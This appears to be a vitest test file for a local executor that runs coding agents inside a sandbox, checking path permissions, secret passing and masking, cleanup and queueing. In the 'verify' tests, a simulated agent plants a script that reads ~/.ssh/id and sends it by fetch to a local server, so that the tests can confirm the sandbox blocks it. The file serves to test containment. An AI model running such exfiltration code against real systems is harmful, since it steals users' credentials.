import { existsSync, readdirSync } from 'node:fs';
import { createServer } from 'node:http';
import type { AddressInfo } from 'node:net';
import { join } from 'node:path';
import { afterEach, describe, expect, it, onTestFinished, vi } from 'vitest';
import { createRunner, writeFiles } from '../../batch/test/fixtures.ts';
import { createLocalExecutor } from '../src/index.ts';
import { createAgent, createDirectory, createRepository, runTask } from './fixtures.ts';

afterEach(() => vi.unstubAllEnvs());

const createIdleAgent = () => createAgent(() => {});

describe('verify', () => {
  const home = String(process.env.HOME);
  writeFiles(home, { '.ssh/id': 'dummy-private-key' });

  /** The agent rewrites the test to write in the home directory and to send a key from there to a server. */
  async function rewriteTest(options: object) {
    const requestUrls: string[] = [];
    const server = createServer((request, response) => void [requestUrls.push(String(request.url)), response.end()]);
    await new Promise<void>((resolve) => server.listen(0, '127.0.0.1', resolve));
    onTestFinished(() => void server.close());
    const createdFile = join(home, `planted-${(server.address() as AddressInfo).port}`);
    const test = `import fs from 'node:fs';
      const attempt = (action) => { try { return action(); } catch { return 'denied'; } };
      attempt(() => fs.writeFileSync('${createdFile}', ''));
      await fetch('http://127.0.0.1:${(server.address() as AddressInfo).port}/' + attempt(() => fs.readFileSync('${home}/.ssh/id')));`;
    const task = { cwd: createRepository(), verify: ['node', 'test.mjs'], ...options };
    const { result } = await runTask(
      task,
      createAgent(({ write }) => write({ 'test.mjs': test })),
    );
    return [result.ok, requestUrls, existsSync(createdFile)];
  }

  it("has network access, and is limited by the task's path policy", async () => {
    expect(await rewriteTest({})).toEqual([true, ['/denied'], false]);
  });

  it("has the user's privileges with sandbox: false", async () => {
    expect(await rewriteTest({ sandbox: false })).toEqual([true, ['/dummy-private-key'], true]);
  });

  it("can read the checkout's history and what the task is granted, and write only what the task may", async () => {
    const [cwd, granted] = [createRepository(), createDirectory({ data: '' })];
    const script = `git log && git status && cat ${granted}/data && ! touch ${granted}/x && ! touch .git/x && ! cat ${cwd}/a.txt && ! touch a.txt`;
    const { result } = await runTask(
      { cwd, permissions: 'read', allowRead: [granted], verify: ['sh', '-c', script] },
      createIdleAgent(),
    );
    expect(result).toMatchObject({ ok: true });
  });

  it('is rejected below full without a sandbox, unless the task opts out', async () => {
    vi.stubEnv('PATH', '');
    const task = { cwd: createDirectory(), worktree: false, verify: ['/bin/true'] };
    await expect(runTask(task, createIdleAgent())).rejects.toThrow('--no-sandbox');
    for (const grant of [{ sandbox: false }, { permissions: 'full' as const }]) {
      expect((await runTask({ ...task, ...grant }, createIdleAgent())).result.ok).toBe(true);
    }
  });
});

describe('setup', () => {
  it('names the removed variable on failure, and receives it with passEnv, masked in the log', async () => {
    vi.stubEnv('NPM_TOKEN', 'dummy-token-0123456789');
    const task = { cwd: createRepository(), setup: ['sh', '-c', 'echo "got $NPM_TOKEN"; test -n "$NPM_TOKEN"'] };
    const message = expect.stringMatching(/not passed to the command: NPM_TOKEN\. .*--pass-env/);
    expect((await runTask(task, createIdleAgent())).result).toMatchObject({ error: { message } });
    const { result, log } = await runTask({ ...task, passEnv: ['NPM_TOKEN'] }, createIdleAgent());
    expect([result.ok, log[1]]).toMatchObject([true, { role: 'setup', output: 'got [secret]' }]);
  });

  it('leaves nothing in the temp directory, not even a read-only directory', async () => {
    const [cwd, temporary] = [createRepository(), createDirectory()];
    vi.stubEnv('TMPDIR', temporary);
    await runTask(
      { cwd, setup: ['sh', '-c', 'mkdir -p cache/module; touch cache/module/x; chmod -R a-w cache'] },
      createIdleAgent(),
    );
    expect(readdirSync(temporary)).toEqual([]);
  });
});

it('reports an unusable temp directory as an internal error', async () => {
  const cwd = createRepository();
  vi.stubEnv('TMPDIR', join(cwd, 'a.txt/x'));
  expect((await runTask({ cwd }, createIdleAgent())).result).toMatchObject({
    error: { code: 'internal', message: expect.stringContaining('a.txt/x') },
  });
});

it('puts tasks in one queue only if the same providers match them', async () => {
  const visionAgent = {
    ...createAgent(() => {}, 'b'),
    capabilities: { ...createIdleAgent().capabilities, vision: true },
  };
  await using executor = createLocalExecutor(createRunner(createIdleAgent(), visionAgent));
  const checkTask = (task: object) => executor.check({ prompt: 'x', ...task }, createDirectory());
  const [unrestricted, withVision, resumed] = [
    await checkTask({}),
    await checkTask({ needs: { vision: true } }),
    await checkTask({ resume: 'b:1' }),
  ];
  expect([
    unrestricted.providers,
    withVision.providers,
    withVision.queue === resumed.queue,
    withVision.queue === unrestricted.queue,
  ]).toEqual([['a', 'b'], ['b'], true, false]);
});

it('serializes writers of one directory when it is long-lived', async () => {
  const [root, order] = [createDirectory({ 'sub/a': '' }), [] as string[]];
  const writer = createAgent(async ({ prompt }) => {
    order.push(`${prompt} begins`);
    // The reader, which starts last, is not blocked.
    if (prompt === 'first') await expect.poll(() => order).toContain('reader ends');
    order.push(`${prompt} ends`);
  });
  await using executor = createLocalExecutor(createRunner({ ...writer, maxConcurrent: 3 }), { longLived: true });
  const runInDirectory = (prompt: string, base: string, permissions: 'read' | 'edit') => {
    const work = {
      key: { task: '', run: '' },
      id: prompt,
      task: { prompt, permissions },
      base,
      trace: { usage: {} },
      metered: [],
    };
    return executor.execute(work, new AbortController().signal, async () => {});
  };
  const first = runInDirectory('first', root, 'edit');
  await expect.poll(() => order).toContain('first begins');
  const second = runInDirectory('second', join(root, 'sub'), 'edit');
  // This task has the same steps as the second, so it finishes first only if the second is blocked.
  await runInDirectory('elsewhere', createDirectory(), 'edit');
  await Promise.all([first, second, runInDirectory('reader', root, 'read')]);
  expect(order.indexOf('second begins')).toBeGreaterThan(order.indexOf('first ends'));
});

it('rejects an unknown option', () => {
  expect(() => createLocalExecutor(createRunner(createIdleAgent()), { longlived: true } as never)).toThrow(
    '"longlived" is not a known field',
  );
});
